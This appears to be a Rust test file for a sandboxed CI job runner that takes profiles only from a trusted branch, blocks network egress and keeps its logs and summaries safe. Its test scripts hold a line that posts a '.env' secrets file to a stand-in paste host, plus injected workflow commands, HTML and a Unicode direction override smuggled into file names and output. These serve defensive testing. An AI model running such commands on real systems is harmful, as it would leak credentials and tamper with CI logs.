//! `doberman-ci`, the script inside the GitHub Action and the GitLab job.
//!
//! `scripts/test-release` checks the packages, the image and the files around this script.

use std::fs;
use std::io::{BufRead, BufReader, Write};
use std::net::TcpListener;
use std::process::Command;
use std::sync::mpsc;

use nix::sys::signal::Signal;
use serde_json::Value;

use crate::harness::{Ran, Running, User, entries, in_repository, random, write};

const TRUSTED: [&str; 4] = [
    "--trusted-repository",
    "server.git",
    "--trusted-ref",
    "main",
];

fn job(user: &User, flags: &[&str], script: &str) -> Command {
    let mut command = user.script(in_repository("deploy/ci/doberman-ci"));
    fs::create_dir_all(user.path("tmp")).unwrap();
    command
        .env("TMPDIR", user.path("tmp"))
        .env_remove("GITHUB_ACTIONS");
    command.env("GITHUB_STEP_SUMMARY", user.path("summary"));
    command
        .args(flags)
        .args(["--results", "results", "repo", "--", "bash", "-c", script]);
    command
}

fn with_profile(user: &User, profile: &str, script: &str) -> Command {
    job(
        user,
        &[&TRUSTED[..], &["--profile", profile]].concat(),
        script,
    )
}

/// Commits the workspace and makes that the server's `main`. What follows is the change under test.
fn merge(user: &User) {
    user.git(&["init"]);
    user.git(&["add", "--all"]);
    user.git(&["commit", "--allow-empty", "--message", "reviewed"]);
    user.git(&["clone", "--bare", ".", "../server.git"]);
}

fn receipt(user: &User) -> Value {
    let receipt = fs::read(user.path("results/output/receipt.json")).unwrap();
    serde_json::from_slice::<Value>(&receipt).unwrap()["predicate"].take()
}

#[test]
fn the_profile_and_all_that_it_names_come_from_the_trusted_branch() {
    let user = User::new();
    let policy = |word: &str| {
        user.write(
            "shared/base.toml",
            format!("version = 1\n[env]\nPARENT = '{word}'"),
        );
        user.write("ci/data/word", word);
        let marker = user.path(format!("minted-by-{word}"));
        user.write(
            "mint.sh",
            format!("touch {}; echo {}", marker.display(), random(24)),
        );
        let profile = format!(
            r#"version = 1
            extends = "../shared/base.toml"
            env = {{ OWN = "{word}" }}
            mount = [{{ source = "data", target = "/data" }}]
            credential = [{{ env = "KEY", from = {{ command = ["sh", "mint.sh"] }}, hosts = ["api.example.com"] }}]"#
        );
        user.write("ci/job.toml", profile).write("code", word);
    };
    policy("trusted");
    merge(&user);
    let trusted = user.git(&["rev-parse", "HEAD"]);
    policy("changed");
    user.git(&["commit", "--all", "--message", "change"]);
    user.git(&["push", "../server.git", "HEAD:refs/tags/main"]);

    let script = "echo $OWN $PARENT $(cat /data/word) $(cat code) $CI";
    let ran = Ran::of(&mut with_profile(&user, "ci/job.toml", script)).success();
    assert!(
        ran.stdout
            .contains("| trusted trusted trusted changed true\n"),
        "{ran:?}"
    );
    assert!(user.path("minted-by-trusted").exists() && !user.path("minted-by-changed").exists());
    assert_eq!(
        receipt(&user)["input"]["commit"],
        user.git(&["rev-parse", "HEAD"]).trim()
    );
    let summary = fs::read_to_string(user.path("summary")).unwrap();
    assert!(
        summary.contains("passed") && summary.contains(trusted.trim()),
        "{summary}"
    );
    assert!(entries(&user.path("tmp")).is_empty());
}

#[test]
fn nothing_trusted_is_taken_from_the_change() {
    let user = User::new();
    std::os::unix::fs::symlink(
        user.workspace().join("new.toml"),
        user.workspace().join("link.toml"),
    )
    .unwrap();
    merge(&user);
    user.write("new.toml", "version = 1");
    let refuses = |command: &mut Command, text: &str| {
        Ran::of(command).exits(125).says(text).says("hint:");
    };

    let absolute = user.workspace().join("new.toml");
    for profile in [
        "new.toml",
        "link.toml",
        "../../../repo/new.toml",
        absolute.to_str().unwrap(),
    ] {
        refuses(
            &mut with_profile(&user, profile, "true"),
            "refs/heads/main has no file",
        );
    }
    refuses(
        &mut job(&user, &["--profile", "new.toml"], "true"),
        "only from a trusted ref",
    );
    let from = |repository, name| {
        [
            "--profile",
            "new.toml",
            "--trusted-repository",
            repository,
            "--trusted-ref",
            name,
        ]
    };
    refuses(
        &mut job(&user, &from("server.git", "gone"), "true"),
        "cannot fetch",
    );
    refuses(
        &mut job(&user, &from("repo", "main"), "true"),
        "inside the change under test",
    );
    for variable in [
        "XDG_DATA_HOME",
        "XDG_CONFIG_HOME",
        "XDG_STATE_HOME",
        "TMPDIR",
    ] {
        let cache = user.workspace().join(".cache");
        refuses(
            job(&user, &[], "true").env(variable, cache),
            "inside the change under test",
        );
    }
    refuses(
        &mut job(&user, &["--fail-on-block", "no"], "true"),
        "neither true nor false",
    );
    write(&user.path("results/output/receipt.json"), "forged");
    refuses(&mut job(&user, &[], "true"), "already exists");
    assert!(entries(&user.path("state/doberman/sessions")).is_empty());
}

#[test]
fn the_login_reaches_the_trusted_server_and_no_log() {
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    let url = format!("http://{}/project.git", listener.local_addr().unwrap());
    let (sender, headers) = mpsc::channel();
    std::thread::spawn(move || {
        for mut stream in listener.incoming().flatten() {
            let head = BufReader::new(&stream).lines().map_while(Result::ok);
            head.take_while(|line| !line.is_empty())
                .for_each(|line| sender.send(line).unwrap());
            let reply = "HTTP/1.1 401 -\r\nwww-authenticate: Basic\r\nconnection: close\r\n\r\n";
            stream.write_all(reply.as_bytes()).unwrap();
        }
    });

    let (user, token) = (User::new(), random(24));
    let flags = [
        "--profile",
        "job.toml",
        "--trusted-repository",
        &url,
        "--trusted-ref",
        "main",
    ];
    let login = format!("job:{token}");
    let ran = Ran::of(job(&user, &flags, "true").env("DOBERMAN_CI_LOGIN", &login)).exits(125);
    let expected = format!(
        "Authorization: Basic {}",
        data_encoding::BASE64.encode(login.as_bytes())
    );
    assert!(
        headers.try_iter().any(|header| header == expected),
        "{ran:?}"
    );
    assert!(!format!("{ran:?}").contains(&token));
}

#[test]
fn guest_text_stays_text_in_the_log_and_the_summary_and_a_block_fails_the_job() {
    let user = User::new();
    let name = "<img src=x> [a](b) `c` | @d\n\n# e\u{202e}##[error]";
    user.write(
        format!("{name}/.env"),
        format!("DB_PASSWORD={}", random(24)),
    );
    let script = r"
        cat */.env >/dev/null; curl -s https://api.example.com >/dev/null
        printf '::error::a\n  ::add-mask::b\nc\r::warning::d\ne ##[group]f\n#\e[0m#[error]g\r\n' | tee /dev/fd/2
        printf '\e[0Ksection_start:1:h[collapsed=true]\r\e[0Ki\n'
        head -c 200000 /dev/zero | tr '\0' j; printf '\n::notice::unfinished'";
    let ran = Ran::of(job(&user, &["--profile", "review"], script).env("GITHUB_ACTIONS", "true"))
        .exits(123);

    let lines: Vec<_> = ran.stdout.lines().collect();
    let [stop, text @ .., "", resume] = &lines[..] else {
        panic!("{ran:?}")
    };
    let token = stop.strip_prefix("::stop-commands::").unwrap();
    assert_eq!(
        (token.len(), *resume, &*ran.stderr),
        (32, &*format!("::{token}::"), "")
    );
    for line in text {
        assert!(
            line.starts_with("| ") && line.len() < 70_000 && !line.contains(char::is_control),
            "{line:?}"
        );
        assert!(
            !line.contains("##[") && !line.contains("section_start:"),
            "{line:?}"
        );
    }
    assert!(
        text.contains(&"| ::error::a") && text.contains(&"| ::warning::d"),
        "{text:?}"
    );

    let page = Ran::of(
        user.program("cmark-gfm")
            .args(["--unsafe", "-e", "table", "-e", "autolink", "summary"]),
    );
    let page = page.success().stdout;
    let tags = page
        .split('<')
        .skip(1)
        .map(|tag| tag.split('>').next().unwrap().trim_start_matches('/'));
    for tag in tags {
        assert!(
            ["h3", "table", "tr", "th", "td", "code", "br"].contains(&tag),
            "<{tag}> in {page}"
        );
    }
    assert!(
        page.contains("&lt;img src=x&gt; [a](b) `c` | @d") && !page.contains('\u{202e}'),
        "{page}"
    );
    assert!(
        page.contains("<code>api.example.com:443</code></td><td>0</td><td>0</td><td>1</td>"),
        "{page}"
    );
    assert!(page.contains("failed with status 123"), "{page}");
    assert_eq!(receipt(&user)["exit"]["status"], 0);
    user.doberman(&["log", "verify", "results/log.jsonl"])
        .success();
}

#[test]
fn the_summary_sets_a_theft_apart_from_telemetry_and_names_flagged_files() {
    let user = User::new();
    user.write(".env", format!("DB_PASSWORD={}", random(24)));
    let script = "curl -s http://a-metrics.test; curl -s --data-binary @.env http://paste.test
        mkdir -p .github/workflows; echo on >.github/workflows/ci.yml";
    Ran::of(&mut job(&user, &["--profile", "test"], script)).exits(123);
    let summary = fs::read_to_string(user.path("summary")).unwrap();
    let theft = summary.find("paste.test:80</code></td><td><code>secret_egress</code>: CARRIED");
    let telemetry =
        summary.find("a-metrics.test:80</code></td><td><code>not_in_profile</code></td>");
    assert!(theft.is_some() && theft < telemetry, "{summary}");
    assert!(
        summary.contains("refused: 2, 1 of them with a secret"),
        "{summary}"
    );
    assert!(
        summary.contains("Flagged files</td><td><code>the patch changes .github/workflows/ci.yml"),
        "{summary}"
    );
    assert_eq!(receipt(&user)["refusals"][0]["is_leak"], true);
}

#[test]
fn a_block_can_be_tolerated_and_the_status_is_then_the_commands() {
    let user = User::new();
    Ran::of(&mut job(
        &user,
        &["--fail-on-block", "False"],
        "curl -s https://api.example.com; exit 7",
    ))
    .exits(7);
    assert_eq!(receipt(&user)["destinations"][0]["block"], 1);
}

#[test]
fn a_cancelled_job_streams_its_output_and_leaves_a_receipt_and_no_vm() {
    let user = User::new();
    let mut running = Running::of(&mut job(
        &user,
        &["--profile", "review"],
        "echo ready; sleep 600",
    ));
    while running.line() != "| ready" {}
    running.signal(Signal::SIGTERM);
    running.finish().exits(143);
    assert_eq!(receipt(&user)["exit"]["reason"], "signal");
    assert!(user.leftovers().is_empty());
}

#[test]
fn a_job_that_cannot_start_says_so_in_its_summary() {
    let user = User::new();
    let ran = Ran::of(&mut job(&user, &["--profile", "biuld"], "true")).exits(125);
    assert!(ran.stdout.contains("did you mean"), "{ran:?}");
    assert!(
        fs::read_to_string(user.path("summary"))
            .unwrap()
            .contains("failed before the command ran")
    );
}
